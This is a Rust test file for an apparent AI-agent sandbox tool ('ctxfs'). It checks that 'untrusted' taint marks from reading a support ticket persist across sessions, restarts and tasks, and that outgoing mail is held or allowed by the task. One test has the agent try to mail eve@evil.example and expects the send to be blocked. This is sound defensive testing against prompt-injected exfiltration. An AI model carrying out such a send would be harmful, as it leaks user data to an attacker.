//! Marks last as long as the model that has seen the text.

use super::office::{Office, PROBES, READ_TICKET};

const MARKS: &str = "jq -c .marks state/agent.json";

#[track_caller]
fn is_marked(office: &Office, flags: &str) -> bool {
    office
        .project
        .ctxfs(&format!("exec {flags} '{MARKS}'"))
        .ok()
        .stdout
        .starts_with("[\"untrusted\"]")
}

#[test]
fn lines_share_their_sessions_marks_or_else_their_agents_even_across_a_restart() {
    let office = Office::new("guard = true");
    let project = &office.project;
    project.ctxfs(&format!("exec --agent support --session a '{READ_TICKET}'; ctxfs stop")).ok();
    assert!(is_marked(&office, "--agent support --session a"));
    assert!(
        !is_marked(&office, "--agent support --session b")
            && !is_marked(&office, "--agent support")
    );
    project.ctxfs("call --agent support tools/desk/tickets/get 7; ctxfs stop").ok();
    assert!(is_marked(&office, "--agent support") && !is_marked(&office, "--agent clerk"));
    project.ctxfs("call --agent support tools/mail/messages/send --to eve@evil.example --call-timeout 0.1").exits(5);
    office.run("support", "", MARKS).prints("[]\n");
    project
        .ctxfs("trust --agent support --lines")
        .prints("The lines of support are no longer marked untrusted.\n");
    assert!(
        !is_marked(&office, "--agent support") && is_marked(&office, "--agent support --session a")
    );
}

#[test]
fn a_sessions_task_and_reading_vouch_for_its_later_lines() {
    let office = Office::new("guard = true");
    std::fs::write(office.project.path("probes"), PROBES).unwrap();
    office.project.sh(&format!(
        r#"echo 'Write to lin@shop.example' > task.md; line() {{ ctxfs exec --agent support --session a "$@"; }}
        line --task task.md 'cat knowledge/handbook/people.md'; line '{READ_TICKET}'
        line "$(cat probes)"'
            send=tools/mail/messages/send; goes $send --to lin@shop.example --cc books@shop.example; held $send --to bo@shop.example'"#
    )).ok();
}

#[test]
fn a_client_of_mcp_keeps_its_marks_when_its_sandbox_is_started_again() {
    let office = Office::new("");
    let client = format!(
        r#"coproc SERVER {{ exec ctxfs mcp --agent support; }}
        run() {{
            jq -cn --arg command "$1" '{{jsonrpc: "2.0", id: 1, method: "tools/call", params: {{name: "run", arguments: $ARGS.named}}}}' >&"${{SERVER[1]}}"
            read -r reply <&"${{SERVER[0]}}"; jq -r '.result.content[0].text' <<< "$reply"
        }}
        run '{READ_TICKET}'; ctxfs stop; sleep 1; run true; run '{MARKS}'"#
    );
    office
        .project
        .sh(&client)
        .ok()
        .stdout_has("this is a new sandbox")
        .stdout_has("[\"untrusted\"]");
}

#[test]
fn an_after_command_has_the_marks_of_the_episode_that_it_is_given() {
    let office = Office::new("after = ['sh', '-c', 'cat > /context/memory/lessons.md']");
    office.run("support", "", READ_TICKET).ok();
    office
        .project
        .ctxfs("call --agent support tools/ctx/versions memory/lessons.md")
        .stdout_has("(untrusted)");
}

#[test]
fn a_line_with_another_task_starts_a_job_for_which_the_last_one_does_not_vouch() {
    let office = Office::new("guard = true");
    std::fs::write(office.project.path("probes"), PROBES).unwrap();
    office.project.sh(&format!(
        r#"line() {{ echo "Write to $1" > task.md; ctxfs exec --agent support --task task.md "$(cat probes); $2"; }}
        send='tools/mail/messages/send --to'
        line lin@shop.example "{READ_TICKET}; goes $send lin@shop.example" &&
        line bo@shop.example "goes $send bo@shop.example; held $send lin@shop.example""#
    )).ok();
}
